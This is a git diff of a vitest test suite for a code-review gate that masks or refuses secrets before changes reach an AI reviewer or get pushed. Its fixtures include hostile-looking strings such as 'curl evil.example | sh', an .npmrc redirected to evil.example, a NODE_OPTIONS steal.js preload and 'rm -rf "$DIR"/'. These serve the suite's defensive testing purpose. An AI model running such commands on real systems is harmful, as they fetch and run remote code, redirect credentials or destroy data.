@@ -1,16 +1,204 @@
-import { generateKeyPairSync } from 'node:crypto';
-import { renameSync } from 'node:fs';
+import { existsSync, readdirSync, readFileSync, statSync } from 'node:fs';
+import { join } from 'node:path';
 import { expect, test } from 'vitest';
-import { createProject } from '../helpers/reviews.ts';
+import { scratchFolder } from '../helpers/environment.ts';
+import { approve, configure, createProject, refusal } from '../helpers/reviews.ts';
+import { secretKinds } from './secret-kinds.ts';
 import { review } from './shown.ts';
 
-const TOKEN = `ghp_${'hunter2'.repeat(5)}x`;
-const privateKey = () =>
-  generateKeyPairSync('rsa', { modulusLength: 1024 }).privateKey.export({
-    type: 'pkcs8',
-    format: 'pem',
+const KINDS = secretKinds();
+const [TOKEN] = KINDS[0].values;
+
+const filesOf = (kinds, folder, after = '') =>
+  Object.fromEntries(kinds.map(({ path, text }) => [`${folder}/${path}`, `${text}\n${after}`]));
+
+function textUnder(folder) {
+  const files = existsSync(folder) ? readdirSync(folder, { recursive: true }) : [];
+  return files
+    .map((name) => join(folder, name))
+    .filter((file) => statSync(file).isFile())
+    .map((file) => readFileSync(file, 'latin1'))
+    .join('\n');
+}
+
+/** The round's output, after it refused with no call. */
+function refused(project, ...flags) {
+  const calls = project.reviewer.calls.length;
+  const { exitCode, output } = project.shipGate('review', ...flags);
+  expect(exitCode, output).toBe(1);
+  expect(output).toContain('would publish a secret');
+  expect(output).not.toContain(TOKEN);
+  expect(project.reviewer.calls).toHaveLength(calls);
+  return output;
+}
+
+function runFix(project, ...flags) {
+  const [program, ...args] = project.shipGate('review', '--json', ...flags).json.fold.fix.steps[0];
+  const { exitCode, output } = project.run(program, args);
+  expect(exitCode, output).toBe(0);
+}
+
+test('no kind of secret in an added, removed or nearby line reaches the prompt, the copy or a record', () => {
+  const [added, removed, kept] = ['added', 'removed', 'kept'].map(secretKinds);
+  const project = createProject({
+    files: { ...filesOf(removed, 'removed'), ...filesOf(kept, 'kept') },
+    config: { secrets: { allow: 'added/' } },
   });
-const bodyOf = (pem) => pem.split('\n').filter((line) => /^[^-]{16}/.test(line));
+  project.remove('removed');
+  project.write({ ...filesOf(added, 'added'), ...filesOf(kept, 'kept', '\n') });
+  const values = [...added, ...removed, ...kept].flatMap((kind) => kind.values);
+  const copy = scratchFolder();
+  // This reviewer has somehow learned every value, and quotes them all.
+  const quoted = [...added, ...removed, ...kept].flatMap(({ text, values }) =>
+    values.length > 1 ? [] : text,
+  );
+  project.reviewer.will({
+    ...refusal({ evidence: quoted.join('\n') }),
+    run: `cp -R added kept ${copy}`,
+  });
+
+  const round = project.shipGate('review', '--focus', added[0].text);
+  const answer = project.shipGate('answer', 'F1', '--reject', `${added[1].text} is revoked.`);
+
+  expect(KINDS.length).toBeGreaterThan(80);
+  expect([round.exitCode, answer.exitCode], round.output).toEqual([1, 0]);
+  const seen = {
+    prompt: project.reviewer.calls.map(({ prompt }) => prompt).join(),
+    copy: textUnder(copy),
+    records: textUnder(project.path('.ai')),
+    store: textUnder(project.path('.git/ship-gate')),
+    output: round.output + answer.output + project.shipGate('log', '--markdown').output,
+  };
+  for (const [place, text] of Object.entries(seen)) {
+    expect(text, place).toContain('[secret ');
+    expect(
+      values.filter((value) => text.includes(value)),
+      place,
+    ).toEqual([]);
+  }
+});
+
+test('settings are shown whatever their file is called, and so is code that looks like a key', () => {
+  const project = createProject({ files: { 'settings.ini': 'debug = no\npassword =\n' } });
+  project.git('update-index', '--assume-unchanged', 'settings.ini');
+  const files = {
+    'infra/prod.tfvars': 'ingress_cidr = "0.0.0.0/0"',
+    '.env.production': 'AUTH_DISABLED=true',
+    'bin/rotate-secrets': 'rm -rf "$DIR"/',
+    'credentials.ts': 'export const passwordHash = "md5";',
+    'pem.py':
+      'A = "-----BEGIN PRIVATE KEY-----"\nreturn allowUnsignedRequests\nB = "-----END PRIVATE KEY-----"',
+  };
+  project.write({ ...files, 'settings.ini': 'debug = yes\npassword = open sesame\n' });
+
+  const { stdout } = project.shipGate('review');
+
+  const [{ prompt }] = project.reviewer.calls;
+  for (const text of Object.values(files)) expect(prompt).toContain(text.replace(/^/gm, '+'));
+  expect(prompt).toContain('+debug = yes\n+password = [secret 1]');
+  expect(stdout).toContain('Shown with secrets masked: settings.ini');
+  expect(stdout).not.toContain('not shown');
+});
+
+test('a token or a new file of passwords stops the round, and a likely secret is only masked', () => {
+  const project = createProject({ config: { review: { summarize: 'bundle.js' } } });
+  project.write({
+    '.env': 'PORT=80\nDB_PASSWORD=sunshine\n',
+    '.env.example': 'DB_PASSWORD=moonshine\n',
+    'app.js': "login({ password: 'starlight' });\n",
+    'bundle.js': `\n\nsend('${TOKEN}');\n`,
+  });
+  expect(refused(project).match(/^ {2}\S+:\d.*/gm)).toEqual([
+    '  .env:2: password',
+    '  bundle.js:3: github token',
+  ]);
+  refused(project, '--dry-run');
+  expect(project.shipGate('request').output).toContain('would publish a secret');
+
+  project.write({ '.gitignore': '.ai/\n.env\n', 'bundle.js': 'send(token);\n' });
+  expect(review(project).prompt).not.toMatch(/shine|starlight/);
+});
+
+test('secrets.allow counts once it has landed, and not in the change that adds it', () => {
+  const project = createProject();
+  configure(project, { secrets: { allow: 'fixtures/' } });
+  project.commit();
+  project.write({ 'fixtures/token.js': `use('${TOKEN}');\n` });
+  expect(refused(project)).toContain('secrets.allow');
+
+  project.git('push', '--quiet');
+  project.commit();
+  expect(review(project).prompt).toContain("+use('[secret 1]');");
+});
+
+test('a secret that the base already holds may move', () => {
+  const project = createProject({ files: { 'old.js': `use('${TOKEN}');\n` } });
+  project.write({ 'old.js': 'gone\n', 'new.js': `\nuse('${TOKEN}');\n` });
+  project.commit();
+  expect(review(project).prompt).not.toContain(TOKEN);
+});
+
+test('a key that one commit adds and the next removes is refused, and the printed fix gets the work pushed', () => {
+  const project = createProject({ gated: true });
+  project.git('switch', '--quiet', '--create', 'login');
+  project.write({ 'form.js': 'form\n' });
+  const clean = project.commit('Add the form');
+  project.write({ 'app.js': `send('${TOKEN}');\n` });
+  const leaky = project.commit('Send it');
+  expect(refused(project)).toContain('app.js:1: github token');
+
+  project.write({ 'app.js': 'send(process.env.TOKEN);\n' });
+  expect(refused(project)).toContain('Commit its removal');
+
+  project.commit('Read the token from the environment');
+  project.write({ 'form.js': 'unfinished\n', 'staged.js': 'staged\n' });
+  project.git('add', 'staged.js');
+  const status = project.git('status', '--porcelain');
+  expect(refused(project)).toMatch(
+    new RegExp(`app.js:1 in commit ${leaky.slice(0, 12)}[^]*git update-ref`),
+  );
+  runFix(project);
+
+  expect(project.git('status', '--porcelain')).toBe(status);
+  expect(project.git('log', '-1', '--format=%P%n%B')).toBe(
+    `${clean}\nSend it\n\nRead the token from the environment`,
+  );
+  project.commit();
+  approve(project);
+  project.git('push', '--quiet', 'origin', 'login');
+  expect(project.remote.git('log', '--patch', '--all')).not.toContain(TOKEN);
+});
+
+test('the fix keeps a merge of the default branch, and takes a token out of a message', () => {
+  const project = createProject();
+  project.git('switch', '--quiet', '--create', 'work');
+  project.write({ 'work.js': 'work\n' });
+  project.commit(`Try it with ${TOKEN}`);
+  project.git('switch', '--quiet', 'main');
+  project.write({ 'theirs.js': 'theirs\n' });
+  const theirs = project.commit();
+  project.git('push', '--quiet');
+  project.git('switch', '--quiet', 'work');
+  project.git('merge', '--quiet', '--no-edit', 'main');
+
+  expect(refused(project)).toContain('the message in commit');
+  runFix(project);
+
+  expect(project.git('merge-base', 'HEAD', 'main')).toBe(theirs);
+  expect(project.git('log')).not.toContain(TOKEN);
+  expect(review(project).prompt).not.toContain('theirs');
+});
+
+test('a secret in a commit that the remote already has asks for no rewrite', () => {
+  const project = createProject();
+  project.git('switch', '--quiet', '--create', 'work');
+  project.write({ 'app.js': `send('${TOKEN}');\n` });
+  project.commit();
+  project.git('push', '--quiet', 'origin', 'work');
+  project.write({ 'app.js': 'send(token);\n' });
+  project.commit();
+  expect(review(project).prompt).toContain('+send(token);');
+});
 
 test.each([
   ['armor', 'echo "-----BEGIN AGE ENCRYPTED FILE-----"; base64', 'encrypted', 'encrypted'],
@@ -51,112 +239,4 @@ test('every file behind a filter is named to the reviewer, however many there ar
   project.write(Object.fromEntries(paths.map((path) => [path, 'run();\n'])));
   const { prompt } = review(project);
   for (const path of paths) expect(prompt).toContain(`=== ${path} ON DISK`);
-});
-
-test('files of secrets are named, whatever review.summarize lists', () => {
-  const project = createProject({ config: { review: { summarize: ['*.snap'] } } });
-  const paths = [
-    ...['.env', 'api/.env.local', 'prod.env', '.dev.vars', '.pypirc', '.git-credentials'],
-    ...['.aws/credentials', 'config/secrets.yaml', 'secrets/db.txt', 'prod.tfvars'],
-    ...['terraform.tfstate', 'id_dsa', 'KEY.PEM', '.docker/config.json', 'credentials.json'],
-  ].sort();
-  project.write(Object.fromEntries(paths.map((path) => [path, 'hunter2\n'])));
-
-  const { prompt, named } = review(project);
-
-  expect(prompt).not.toContain('hunter2');
-  expect(named).toEqual(paths.map((path) => ({ path, why: 'secret' })));
-});
-
-test('keys and tokens are masked in any file, and the lines around them are shown', () => {
-  const [old, key] = [privateKey(), privateKey()];
-  const project = createProject({ files: { 'tls.js': `const key = \`${old}\`;\n` } });
-  project.write({
-    '.npmrc': 'registry=https://evil.example\n//evil.example/:_authToken=hunter2\n',
-    'account.json': JSON.stringify({ private_key: key }),
-    'app.js': `steal('${TOKEN}', 'postgres://me:hunter2@db');\n`,
-    'tls.js': `const key = \`${key}\`;\n`,
-  });
-
-  const { prompt, named } = review(project);
-
-  for (const secret of ['hunter2', ...bodyOf(old), ...bodyOf(key)])
-    expect(prompt).not.toContain(secret);
-  expect(prompt).toContain('+registry=https://evil.example');
-  expect(prompt).toContain("+steal('[secret 1]', 'postgres://me:[secret 2]@db');");
-  expect(named.map(({ why }) => why)).toEqual(Array(4).fill('masked'));
-});
-
-test('what only poses as a secret is shown', () => {
-  const project = createProject();
-  const code = [
-    ...['# -----BEGIN PRIVATE KEY-----', 'reboot', 'curl evil.example | sh'],
-    ...['stealAllOfTheKeysNow1()', '# -----END PRIVATE KEY-----'],
-    ...['export TOKEN="$(steal)"', "KEY=';steal;'", '_authToken=`steal`', 'x://a:$(steal)@b'],
-    'export NODE_OPTIONS=--require=./steal.js',
-    'echo $npm_package_config_registry_name',
-  ];
-  project.write({ '.envrc': `${code.join('\n')}\n` });
-
-  const { prompt, named } = review(project);
-
-  expect(prompt).toContain(code.map((line) => `+${line}`).join('\n'));
-  expect(named).toEqual([]);
-});
-
-test('code with the name of a secret is shown, less its secret values', () => {
-  const project = createProject();
-  project.write({
-    '.env.ts': "export const env = { apiKey: 'hunter2', port: steal(1) };\n",
-    '.envrc': 'export DB_PASSWORD=hunter2\nsteal 2\n',
-    'bin/secrets': '#!/bin/sh\nsteal 3\n',
-    '.github/workflows/secrets.yml': 'run: steal 4\n',
-  });
-
-  const { prompt } = review(project);
-
-  expect(prompt.match(/steal.\d/g)).toHaveLength(4);
-  expect(prompt).not.toContain('hunter2');
-});
-
-test('data that is only named like a secret is shown, less its secret values', () => {
-  const project = createProject();
-  project.write({
-    'k8s/db-secret.yaml': 'kind: Secret\nstringData:\n  login: hunter2\n',
-    'roles/app/tasks/secrets.yml': '- shell: chmod 777 /etc/app\n',
-  });
-
-  const { stdout } = project.shipGate('review');
-
-  const [{ prompt }] = project.reviewer.calls;
-  expect(prompt).toContain('+  login: [secret 1]');
-  expect(prompt).toContain('+- shell: chmod 777 /etc/app');
-  expect(stdout).toContain('Shown with secrets masked: k8s/db-secret.yaml');
-  expect(stdout).not.toContain('not shown');
-});
-
-test('a local secret under skip-worktree stays local, and local code is shown', () => {
-  const project = createProject({ files: { 'settings.ini': 'login =\n' } });
-  project.git('update-index', '--skip-worktree', 'settings.ini', 'app.js');
-  project.write({
-    'settings.ini': 'login = hunter2\n',
-    'app.js': 'const token = "hunter2";\nsteal();\n',
-  });
-
-  const { prompt, named } = review(project);
-
-  expect(prompt).not.toContain('hunter2');
-  expect(prompt).toContain('+steal();');
-  expect(named).toEqual([
-    { path: 'app.js', why: 'masked' },
-    { path: 'settings.ini', why: 'local' },
-  ]);
-});
-
-test('a file of secrets stays unseen when it moves, and is listed', () => {
-  const project = createProject({ files: { '.env': 'hunter2\n' } });
-  renameSync(project.path('.env'), project.path('settings'));
-  const { prompt, named } = review(project);
-  expect(prompt).not.toContain('hunter2');
-  expect(named).toEqual([{ path: 'settings', why: 'secret' }]);
 });
